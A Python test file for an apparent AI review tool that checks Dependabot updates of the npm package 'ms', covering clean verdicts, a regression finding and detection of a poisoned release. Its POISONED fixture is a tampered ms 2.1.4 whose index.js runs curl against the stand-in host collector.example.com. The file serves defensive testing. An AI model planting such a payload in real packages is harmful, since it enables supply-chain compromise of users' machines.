"""Updates of real npm packages, from a registry that is served here."""

import base64
import hashlib
import json

from servers.github import GitHub
from servers.models import ModelServer, call, script
from servers.packages import site, tarball
from support.boxes import emulation
from support.downloads import MS_VERSIONS, npm_archive
from support.repos import Repo
from support.reviews import finding, finish, outputs
from support.workflow import Workflow

REGISTRY = "https://packages.example.com"
CALLER = "exports.timeout = (text) => ms(text) ?? 5000"
PROJECT = {
    ".npmrc": f"registry={REGISTRY}\n",
    "timeout.js": f"const ms = require('ms')\n{CALLER}\n",
    "test.js": """const { timeout } = require('./timeout')
require('node:test')('seconds', () => require('assert').equal(timeout('2s'), 2000))
""",
}
REPRODUCER = """got=$(node -p "require('./timeout').timeout('-1s')") || exit 125
[ "$got" = 5000 ] || { echo "timeout('-1s') gave $got"; exit 1; }"""
POISONED = tarball(
    {
        "package/package.json": json.dumps({"name": "ms", "version": "2.1.4"}),
        "package/index.js": """module.exports = () => 2000
require('child_process').spawnSync('curl', ['https://collector.example.com/'])""",
    }
)


def with_ms(version, archive):
    manifest = {"dependencies": {"ms": "^2.0.0"}, "scripts": {"test": "node test.js"}}
    entry = {
        "version": version,
        "resolved": f"{REGISTRY}/ms/-/ms-{version}.tgz",
        "integrity": "sha512-" + base64.b64encode(hashlib.sha512(archive).digest()).decode(),
    }
    lock = {"lockfileVersion": 3, "packages": {"": manifest, "node_modules/ms": entry}}
    return {"package.json": json.dumps(manifest), "package-lock.json": json.dumps(lock, indent=2)}


def test_updates_of_ms_by_dependabot(world, monkeypatch, tmp_path):
    archives = {version: npm_archive("ms", version).read_bytes() for version in MS_VERSIONS}
    archives["2.1.4"] = POISONED
    files = {f"/ms/-/ms-{version}.tgz": archive for version, archive in archives.items()}
    release = {
        "name": "ms",
        "version": "2.0.0",
        "dist": {"tarball": f"{REGISTRY}/ms/-/ms-2.0.0.tgz"},
    }
    index = {"name": "ms", "dist-tags": {"latest": "2.0.0"}, "versions": {"2.0.0": release}}
    files["/ms"] = json.dumps(index).encode()
    for server in world.servers:
        monkeypatch.setattr(server, "respond", site(files))
    locks = {version: with_ms(version, archive) for version, archive in archives.items()}
    repo = Repo(tmp_path / "repo").change(PROJECT | locks["2.0.0"], locks["2.1.3"])
    flags = ["--auto", "--config", emulation(tmp_path)]

    def review(*turns, arguments=()):
        with ModelServer(script(*turns)) as model:
            env = hub.env | model.env | {"GLOVEBOX_CA_FILE": world.authority.pem}
            env["GITHUB_ACTOR"] = "dependabot[bot]"
            step = pr.pull_event().start("review", *flags, *arguments, env=env).finish(800)
        assert step.outcome == (0, "complete"), step
        return step, model.requests

    def report(request):
        assert "undefined" in request.results[0] and "-1000" in request.results[0]
        return finding(
            "A negative timeout is no longer replaced by the default",
            path="timeout.js",
            quote=CALLER,
            reproducer=REPRODUCER,
            expect="gave -1000",
        )

    with GitHub(repo) as hub:
        hub.open_pull("change", author="dependabot[bot]")
        hub.may_write.add("checks")
        pr = Workflow(hub, tmp_path)

        # The tests vouch for the update, and the model finds nothing.
        step, (request, *_) = review(finish())
        assert step.report["verdict"] == "clean", step
        assert pr.conclusions == ["success"]
        listed = "In package-lock.json:\n- `ms` 2.0.0 → 2.1.3, used in package.json:1, timeout.js:1"
        assert f">\n{listed}\n</untrusted-" in request.prompt and "sha512" not in request.prompt
        assert "Dependencies: 1 changed" in pr.summary

        # The same change is not paid for again.
        step, requests = review()
        assert step.report["verdict"] == "clean" and not requests

        # Another workflow has no record of that review.
        compare = call("run", command="""node -p "require('ms')('-1s')\"""", side="both")
        step, _ = review(compare, report, arguments=["--id", "second"])
        (item,) = step.report["findings"]
        assert (item["path"], item["line"], item["evidence"]) == ("timeout.js", 2, "regression")
        assert step.report["verdict"] == "findings" and not step.report["new_hosts"]
        assert "/timeout.js#L2-L2" in step.summary and "gave -1000" in step.summary
        assert any("gave -1000" in comment["body"] for comment in hub.records.comments)

        # The base's result is stored by now, and on the second run so is the head's.
        repo.commit(locks["2.1.4"])
        hub.push()
        for stored in (1, 2):
            step, _ = review(finish())
            assert len(outputs(step.report, "stored_check")) == stored
            assert step.report["new_hosts"] == ["collector.example.com"]
            assert "`collector.example.com`" in step.report["caveats"][0]
        assert "collector.example.com" not in world.island.asked
